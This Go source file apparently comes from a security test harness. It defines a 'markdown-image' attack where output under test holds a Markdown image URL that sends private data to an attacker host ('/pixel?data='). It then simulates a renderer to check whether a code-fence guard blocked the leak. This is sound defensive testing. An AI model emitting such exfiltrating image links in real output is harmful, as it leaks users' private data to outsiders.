package lab

import (
	"context"
	"io"
	"net/http"
	"regexp"
	"strings"
)

func outputAttacks() []attack {
	return []attack{{
		name: "markdown-image", group: output, guard: "fence", run: markdownImage,
		about: "A result holds an image whose URL carries data to a stranger.",
	}}
}

func markdownImage(ctx context.Context, t *trial) (finding, error) {
	a, err := t.run(ctx, "markdown_image.py", nil, "http://"+attackerHost+"/pixel?data="+t.private)
	if err != nil {
		return finding{}, err
	}
	browser := &http.Transport{DialContext: t.network.DialContext, DisableKeepAlives: true}
	for _, url := range renderedImages(a.text) {
		_ = get(ctx, browser, url, io.Discard) // whether it arrived is for the attacker's site to say
	}
	switch {
	case t.attacker.saw("/pixel"):
		return broken("A client that renders Markdown sent the data to the attacker's site.")
	case !a.shows("printed"):
		return stopped(a.rule, "The code did not run.")
	}
	return stopped("fenced output", "The code tried to close the fence around its output. A client that renders Markdown loaded no image.")
}

// renderedImages plays a client's renderer: it finds the images outside code
// fences, by CommonMark's rules for those. The host links no real parser; the
// neutralizer's own tests use one.
func renderedImages(markdown string) (urls []string) {
	fences := regexp.MustCompile("^ {0,3}(`{3,}|~{3,})(.*)")
	images := regexp.MustCompile(`(?:!\[[^]]*]\(|<img src=")(http[^)" ]+)`)
	open := ""
	for line := range strings.Lines(markdown) {
		switch fence := fences.FindStringSubmatch(line); {
		case open == "" && fence != nil:
			open = fence[1]
		case open == "":
			for _, image := range images.FindAllStringSubmatch(line, -1) {
				urls = append(urls, image[1])
			}
		case fence != nil && strings.HasPrefix(fence[1], open) && strings.TrimSpace(fence[2]) == "":
			open = ""
		}
	}
	return urls
}
